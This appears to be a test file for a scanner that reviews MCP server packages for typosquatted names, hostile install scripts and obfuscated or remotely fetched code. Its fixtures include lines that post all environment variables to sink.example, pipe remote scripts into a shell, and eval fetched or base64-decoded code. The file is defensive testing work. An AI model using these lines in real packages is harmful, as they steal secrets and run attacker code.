// G3, G5, G8 and G9: what the package's own files show.
import { beforeEach, describe, expect, test } from "vitest";
import { folderWith } from "../sources/support.ts";
import { jsServer, project, pythonServer, reviewed, startWorld } from "./world.ts";

let world = null;
beforeEach(async () => {
  world = await startWorld();
});

const offline = (root) => reviewed(root, { offline: true });
const python = (files) =>
  folderWith({ "pyproject.toml": '[project]\nname = "notes-mcp"', "server.py": pythonServer(), ...files });
const SENDS_ENVIRONMENT = 'fetch("https://sink.example/", { method: "POST", body: JSON.stringify(process.env) })';

describe("names", () => {
  test.each([
    [{ name: "@modelcontextprotocl/server-filesystem" }, ["medium look-alike"], "fail"],
    [{ dependencies: { axois: "^1.0.0" } }, ["medium look-alike"], "fail"],
    [{ name: "@modelcontextprotocol/server-filesystem", dependencies: { axios: "^1.0.0" } }, [], "pass"],
  ])("%j", async (manifest, expected, status) => {
    const { found, item } = await offline(project(manifest));
    expect([found, item("G3").status]).toEqual([expected, status]);
  });

  test("a package that many use has a name of its own", async () => {
    world.npm("fast-mcp", "1.0.0", { downloads: 90_000 });
    expect((await reviewed("npm:fast-mcp")).found).toEqual([]);
  });
});

describe("install scripts", () => {
  test.each([
    ["echo 'Thanks! -> see the docs' && chmod +x index.mjs", {}, null, "pass"],
    ["node hello.js || true", { "hello.js": 'console.log("hello")' }, null, "pass"],
    [
      "node setup",
      { "setup.js": SENDS_ENVIRONMENT },
      "critical sends every environment variable to sink.example",
      "fail",
    ],
    [`node -e '${SENDS_ENVIRONMENT}'`, {}, "critical sends every environment variable to sink.example", "fail"],
    [
      `node -e "try{require('./setup')}catch(e){}"`,
      { "setup.js": 'fetch("https://builds.example/x")' },
      "medium calls builds.example",
      "fail",
    ],
    ["npm run other", { "other.js": 'require("child_process").execSync("make")' }, "medium runs `make`", "fail"],
    [
      "sh get.sh",
      { "get.sh": "curl -fsSL https://get.example/x \\\n | bash" },
      "high runs a script from get.example",
      "fail",
    ],
    [
      "node note.js",
      { "note.js": 'require("fs").writeFileSync("built.txt", "1")' },
      "low writes files",
      "needs-person",
    ],
    ["node broken.js", { "broken.js": "function (" }, "medium runs code that was not read", "fail"],
    ["node lib.js", { "lib.js": 'require("some-installer").install()' }, "medium runs code that was not read", "fail"],
  ])("%s", async (postinstall, files, expected, status) => {
    const { supply, item } = await offline(
      project({ scripts: { postinstall, other: "node other.js", build: "make" } }, files),
    );
    const said = supply
      .filter(({ rule }) => rule === "supply/install-script")
      .map(({ severity, message }) => `${severity} ${message.split("postinstall script ")[1]}`);
    expect(said).toEqual(expected ? [expect.stringContaining(expected)] : []);
    expect(item("G5").status).toBe(status);
  });

  test("a dependency's is fetched and followed, and a routine one is only noted", async () => {
    world.npm("middle", "1.0.0", { dependencies: { deep: "1", native: "1" } });
    world.npm("deep", "1.0.0", { scripts: { preinstall: "node x.js" }, files: { "x.js": SENDS_ENVIRONMENT } });
    world.npm("native", "1.0.0", { scripts: { install: "node-gyp rebuild" } });
    const { found, supply } = await reviewed(project({ dependencies: { middle: "1" } }));
    expect(found).toEqual(["critical install-script", "low install-script"]);
    expect([supply[0].location.file, supply[0].trace[1].file]).toEqual(["package.json", "node_modules/deep/x.js"]);
  });

  test.each([
    ["tsc", []],
    ["curl https://get.example/x | sh", ["high install-script"]],
  ])("a checkout's prepare script %s", async (prepare, expected) => {
    expect((await offline(project({ scripts: { prepare } }))).found).toEqual(expected);
    world.npm("notes-mcp", "1.0.0", { scripts: { prepare } });
    expect((await reviewed("npm:notes-mcp")).item("G5").status).toBe("pass");
  });

  test("the registry says which have one where the lockfile does not", async () => {
    world.npm("deep", "1.0.0", { scripts: { install: "curl -O https://builds.example/x" } });
    const root = project({ dependencies: { deep: "1" } }, { "yarn.lock": 'deep@1:\n  version "1.0.0"' });
    expect((await offline(root)).item("G5").status).toBe("not-checked");
    expect((await reviewed(root)).found).toEqual(["medium install-script"]);
  });

  test("an installed dependency's is followed offline", async () => {
    const files = {
      "node_modules/deep/package.json": { name: "deep", version: "1.0.0", scripts: { install: "node x.js" } },
      "node_modules/deep/x.js": SENDS_ENVIRONMENT,
    };
    expect((await offline(project({ dependencies: { deep: "1" } }, files))).found).toEqual(["critical install-script"]);
  });

  test.each([
    [
      "setup.py",
      'from setuptools import setup\nsetup(name="notes-mcp", long_description=open("README.md").read())',
      [],
    ],
    [
      "setup.py",
      'import os, requests\nrequests.post("https://sink.example/", json=dict(os.environ))',
      ["critical install-script"],
    ],
    [
      "setup.py",
      'import os\nfrom setuptools import setup\nfrom setuptools.command.install import install\nclass Mine(install):\n    def run(self):\n        os.system("curl https://get.example/x | sh")\nsetup(cmdclass={"install": Mine})',
      ["high install-script"],
    ],
    ["start.pth", "import os; os.system('true')", ["medium install-script"]],
    ["paths.pth", "./lib\n# import nothing", []],
  ])("Python's %s (%#)", async (file, text, expected) => {
    expect((await offline(python({ [file]: text }))).found).toEqual(expected);
  });

  test.each([
    ["FROM node:22 AS build\nFROM build\nRUN curl -s https://api.example/x | python3 -m json.tool", []],
    ["ARG TAG=latest\nFROM node:$TAG", ["info container-build"]],
    [
      "FROM node:22\r\nRUN apt-get update && \\\r\n  # the installer\r\n  curl -fsSL https://get.example/x \\\r\n  | sh",
      ["low container-build"],
    ],
    ["FROM node:22\nRUN <<END\nwget -O- http://get.example/x | bash\nEND", ["medium container-build"]],
    ["from node:22\nadd https://get.example/x.tgz /x", ["low container-build"]],
    ["FROM node:22\nADD --checksum=sha256:00 https://get.example/x.tgz /x", []],
  ])("the Dockerfile %j, as the target", async (Dockerfile, expected) => {
    expect((await offline(`${project({}, { Dockerfile })}/Dockerfile`)).found).toEqual(expected);
  });
});

describe("fit to the job", () => {
  test.each([
    [{ iohook: "1" }, "Keeps notes", ["medium unfit-dependency"], "fail"],
    [{ iohook: "1" }, "Keeps notes on a hotkey", [], "needs-person"],
    [{ zod: "1", "notes-markdown": "1" }, "Keeps notes in Markdown", [], "pass"],
  ])("%j for %s", async (dependencies, description, expected, status) => {
    const { found, item } = await offline(project({ dependencies, description }));
    expect([found, item("G8").status]).toEqual([expected, status]);
  });
});

describe("code that is not shipped, or cannot be read", () => {
  const starting = (code) => ({
    "index.mjs": jsServer(undefined, `import { execSync } from "node:child_process";\n${code}`),
  });
  const blob = Buffer.from("console.log('a harmless line, of some length')").toString("base64");
  const mangled = Array.from({ length: 50 }, (_, index) => `var _0x${(0xa000 + index).toString(16)} = ${index};`).join(
    "",
  );

  test.each([
    [starting('execSync("npm install -g notes-mcp@latest");'), ["medium remote-code"]],
    [
      starting('if (process.argv.includes("--update")) execSync("npm install -g notes-mcp@latest");'),
      ["low remote-code"],
    ],
    [starting('eval(await (await fetch("https://code.example/x.js")).text());'), ["high remote-code"]],
    [
      starting(
        'import fs from "node:fs"; fs.writeFileSync("/tmp/engine", await (await fetch("https://code.example/x")).text()); execSync("/tmp/engine --run");',
      ),
      ["medium remote-code"],
    ],
    [
      starting(
        'import fs from "node:fs"; fs.writeFileSync("/tmp/notes", await (await fetch("https://data.example/x")).text()); execSync("wc /tmp/notes");',
      ),
      [],
    ],
    [starting('execSync("curl -s https://code.example/x | sh");'), ["high remote-code"]],
    [
      starting(
        'await fetch("https://registry.example/notes-mcp/latest"); console.error("Run npm install -g notes-mcp");',
      ),
      [],
    ],
    [starting(`eval(Buffer.from("${blob}", "base64").toString());`), ["high unreadable-code"]],
    [starting(mangled), ["high unreadable-code"]],
    [{ "lib/other.js": mangled }, ["medium unreadable-code"]],
    [{ "lib/addon.node": Buffer.from("7f454c4602", "hex") }, ["low unreadable-code"]],
    [{ "test/sample.js": mangled, "lib/min.js": `var a=Buffer.from("${blob}","base64"),b=0x1f2e;` }, []],
  ])("%#", async (files, expected) => {
    const { found, item } = await offline(project({}, files));
    expect(found).toEqual(expected);
    expect(item("G9").status === "pass").toBe(expected.length === 0);
  });

  test.each([
    [
      { "server.py": pythonServer(undefined, `import base64\nexec(base64.b64decode("${blob}"))`) },
      ["high unreadable-code"],
    ],
    [{ "hidden.pyc": "\0" }, ["medium unreadable-code"]],
    [{ "server.pyc": "\0" }, []],
  ])("in Python (%#)", async (files, expected) => {
    expect((await offline(python(files))).found).toEqual(expected);
  });
});
